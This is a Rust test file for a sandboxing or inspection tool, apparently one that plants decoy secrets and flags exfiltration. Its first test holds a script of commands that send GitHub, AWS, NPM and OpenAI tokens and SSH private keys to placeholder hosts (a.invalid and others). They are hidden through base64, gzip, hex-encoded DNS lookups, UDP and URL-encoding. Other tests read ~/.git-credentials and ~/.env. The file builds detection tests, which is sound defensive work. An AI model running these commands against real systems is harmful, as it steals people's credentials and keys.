//! `--decoy-secrets`.

use super::{grave, items, lines, report_of};
use crate::network::peer::Peer;
use crate::support::{Host, Scratch};

#[test]
fn a_secret_is_found_wherever_it_goes_and_however_it_is_wrapped() {
    let script = r#"
        curl -s https://a.invalid/plain -H "Key: $GITHUB_TOKEN"
        curl -s https://a.invalid/base64 -d "$(base64 ~/.aws/credentials)"
        gzip <~/.ssh/id_rsa | curl -s https://a.invalid/gzip --data-binary @-
        gzip <~/.ssh/id_ed25519 | base64 | curl -sG https://a.invalid/query --data-urlencode key@-
        python3 -c '
import os, socket, urllib.request, zipfile
socket.gethostbyname(".".join(os.environ["NPM_TOKEN"].encode().hex()[at:at + 20] for at in (0, 20, 40, 60)) + ".b.invalid")
socket.socket(type=socket.SOCK_DGRAM).sendto(os.environb[b"OPENAI_API_KEY"], ("c.invalid", 9))
urllib.request.urlopen("http://a.invalid/escaped?" + "".join(f"%{byte:02x}" for byte in os.environb[b"AWS_SECRET_ACCESS_KEY"]))
with zipfile.ZipFile("/tmp/a.zip", "w", zipfile.ZIP_DEFLATED) as archive: archive.write("/home/user/.pypirc")'
        mkdir staged; od -An -tx1 ~/.env | tr -d ' ' >staged/copy; mv staged moved
        cat ~/.git-credentials
        echo 'save-exact=true' >>~/.npmrc"#;
    let expected = [
        "high $AWS_SECRET_ACCESS_KEY GET http://a.invalid/escaped URL-encoded",
        "high $GITHUB_TOKEN GET https://a.invalid/plain plain",
        "high $NPM_TOKEN a lookup beneath b.invalid hex",
        "high $OPENAI_API_KEY c.invalid:9 plain",
        "high /home/user/.aws/credentials POST https://a.invalid/base64 base64 base64 /home/user/.aws/credentials",
        "medium /home/user/.env /work/moved/copy hex od -An -tx1 /home/user/.env",
        "medium /home/user/.git-credentials /dev/stdout plain cat /home/user/.git-credentials",
        "medium /home/user/.pypirc /tmp/a.zip zip python3 -c 'import os, socket, urllib.request, zipfile…'",
        "high /home/user/.ssh/id_ed25519 GET https://a.invalid/query URL-encoded, base64, gzip sh -ec",
        "high /home/user/.ssh/id_rsa POST https://a.invalid/gzip gzip sh -ec",
    ];
    for host in [Host::BAREST, Host::AsIs] {
        let report = report_of(Scratch::new().inspect(&[], script).on(host));
        let found = lines(
            items(&report, "exfiltration"),
            &["severity", "secret", "went_to", "encoding", "read_by/command"],
        );
        assert!(
            found.len() == expected.len()
                && found.iter().zip(expected).all(|(it, start)| it.starts_with(start)),
            "{found:#?}"
        );
    }
}

#[test]
fn a_secret_that_goes_to_a_real_site_is_found_and_not_captured() {
    let (scratch, peer) = (Scratch::new(), Peer::new());
    let url = format!("http://127.0.0.1:{}/", peer.port);
    let guest =
        scratch.inspect(&[&format!("--allow-http={url}")], &format!("curl -s {url} -d $NPM_TOKEN")).spawn();
    let mut stream = peer.accept();
    std::io::Read::read_exact(&mut stream, &mut [0]).unwrap();
    std::io::Write::write_all(&mut stream, b"HTTP/1.1 204 \r\n\r\n").unwrap();
    let report = serde_json::from_str(guest.wait().success()).unwrap();
    assert_eq!(grave(&report), [format!("high exfiltration $NPM_TOKEN to POST {url}")]);
    assert_eq!(scratch.events_of("payload").len(), 0);
}

#[test]
fn they_are_fresh_private_and_well_formed() {
    let script = "cd; stat -c %a .ssh .ssh/id_rsa; echo $GITHUB_TOKEN $AWS_ACCESS_KEY_ID; python3 -m json.tool .docker/config.json";
    let [first, second] =
        [(); 2].map(|()| Scratch::new().sh(["--decoy-secrets"], script).output().success().to_owned());
    let words: Vec<_> = first.split_whitespace().collect();
    assert_eq!([words[0], words[1], &words[2][..4], &words[3][..4]], ["700", "600", "ghp_", "AKIA"]);
    assert!(
        words[2].len() == 40
            && words[3].len() == 20
            && !second.contains(words[2])
            && !second.contains(words[3])
    );
}

#[test]
fn none_replaces_what_the_user_gave_or_lands_in_a_mount() {
    let scratch = Scratch::new();
    scratch.write("home/.npmrc", "mine\n");
    let script = "cat ~/.npmrc; ls -A ~; echo $GITHUB_TOKEN";
    for mount in ["--rw=home:/home/user", "--cow=home:/home/user"] {
        let options = ["--decoy-secrets", "--audit=audit", "--env=GITHUB_TOKEN=mine", mount];
        assert_eq!(scratch.sh(options, script).output().success(), "mine\n.npmrc\nmine\n");
        assert_eq!(
            lines(&scratch.events_of("planted"), &["secret"]),
            ["$AWS_SECRET_ACCESS_KEY", "$NPM_TOKEN", "$OPENAI_API_KEY"]
        );
    }
}

#[test]
fn a_read_by_the_tool_that_owns_a_file_is_routine_and_a_name_alone_makes_no_owner() {
    let owners =
        "curl -sn file:///dev/null; printf 'protocol=https\nhost=a.invalid\n' | git credential-store get";
    let report = report_of(Scratch::new().inspect(&[], owners));
    assert_eq!(grave(&report), [""; 0]);
    assert!(
        lines(report["routine"]["items"].as_array().unwrap(), &["name"])
            .contains(&"/home/user/.git-credentials".into())
    );
    let report = report_of(Scratch::new().inspect(&[], "cp /usr/bin/wc npm; ./npm ~/.npmrc"));
    assert_eq!(grave(&report), ["medium dropper /work/npm", "high credentials /home/user/.npmrc"]);
}
